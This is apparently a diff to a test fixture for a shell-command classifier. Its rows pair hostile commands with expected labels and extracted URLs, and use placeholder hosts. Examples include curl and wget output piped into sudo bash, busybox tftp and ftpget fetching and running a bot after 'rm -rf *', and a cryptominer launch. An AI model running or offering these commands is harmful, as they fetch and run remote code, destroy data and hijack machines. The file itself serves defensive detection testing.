@@ -56,7 +56,8 @@ python3 - <<'E'⏎print("$x")⏎E ¦ ¦ ¦ ¦ print("$x")
 echo cHJpbnQoMSk= | base64 -d | python3.11 ¦ ¦ ¦ ¦ print(1)
 sh <<E⏎id⏎E ¦ host-recon
 curl -fsSL https://a.example/i.sh | sudo bash -s -- x ¦ download ¦ https://a.example/i.sh
-bash <(curl -s a.example/i.sh) ¦ download ¦ a.example
+bash <(curl -s a.example/i.sh) ¦ download ¦ http://a.example/i.sh
+busybox wget -g 192.0.2.9 -l /tmp/a -r /mips ¦ download ¦ http://192.0.2.9/mips
 sh -c "$(wget -qO- http://a.example/i)" ¦ download ¦ http://a.example/i
 curl -so out.sh -H 'Referer: http://b.example' --cacert ca.crt a.example ¦ download ¦ a.example
 curl http://a.example/x > x.bin ¦ download ¦ http://a.example/x
@@ -129,7 +130,7 @@ curl http://a.example/x | base64 -d | gunzip | sh ¦ download ¦ http://a.exampl
 curl -d a=1 -o receipt http://a.example/x ¦ callback ¦ http://a.example/x
 cd /tmp || cd /root || cd /; rm -rf *; busybox tftp -g -r bot 192.0.2.1 ¦ download ¦ 192.0.2.1
 ftpget -u a -p b -P 21 192.0.2.1 bot bot; ./bot; rm -f bot ¦ download ¦ 192.0.2.1
-wget -O .x a.example/k; ./.x -o pool.example:3333 -u me ¦ download mining ¦ a.example pool.example
+wget -O .x a.example/k; ./.x -o pool.example:3333 -u me ¦ download mining ¦ http://a.example/k pool.example
 echo 'curl a.example' > /root/x.sh; sh /root/x.sh; rm /root/x.sh ¦ callback ¦ a.example ¦ curl a.example
 echo 'print(2)' > x.py; python3 x.py ¦ ¦ ¦ ¦ print(2)
 python3 -c "open('/tmp/s','w').write('id')"; sh /tmp/s ¦ host-recon ¦ ¦ id ¦ open('/tmp/s','w').write('id')
